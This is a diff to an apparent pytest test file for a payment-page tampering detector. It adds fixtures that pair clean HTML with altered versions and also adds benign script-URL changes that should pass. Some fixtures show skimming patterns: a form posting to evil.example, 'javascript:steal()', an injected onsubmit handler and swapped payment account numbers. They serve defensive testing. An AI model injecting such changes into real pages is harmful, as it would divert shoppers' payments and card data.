@@ -40,6 +40,10 @@ def inline(code):
         ("<a href='#'>Pay</a>", "<a href='javascript:steal()'>Pay</a>", "event_handler_added"),
         ("<form action=/pay></form>", "<form action=https://evil.example/c></form>", "form_action_changed"),
         ("<form action=/pay></form>", "<form action=/collect></form>", "form_action_changed"),
+        ("<form action=/pay/1001></form>", "<form action=/pay/2002></form>", "form_action_changed"),
+        (inline("var a=1"), inline("var a=1;document.forms[0].onsubmit=steal"), "inline_script_changed"),
+        (inline("var account='A-1001'"), inline("var account='B-2002'"), "payment_destination_changed"),
+        ("<p>Account: 12345678", "<p>Account: 87654321", "payment_destination_changed"),
         ("<form></form>", "<form action=//evil.example></form>", "form_action_changed"),
         ("<form action=/a></form><form action=/b></form>", "<form action=/a></form>" * 2, "form_action_changed"),
         ("<form><button>Go</button></form>", "<form><button formaction=//e.test>Go</button></form>", "form_added"),
@@ -73,6 +77,9 @@ def test_tampering_is_one_high_finding(old, new, kind):
 @pytest.mark.parametrize(
     ("old", "new"),
     [
+        (script("/app-3f2a1.js"), script("/app-9c8b7.js")),
+        (script("//ads.example/t.js?correlator=12345"), script("//ads.example/t.js?correlator=98765")),
+        ("", inline("window.layer = window.layer || []; var page = {kind: 'shop'}, n = 2;")),
         (script("/app.js?v=1"), script("/app.js?v=2")),
         (script("/app.js?1803989251"), script("/app.js?1803992851")),
         (script("/js/app.js?id=9f86d081884c7d659a2f"), script("/js/app.js?id=60303ae22b998861bce3")),
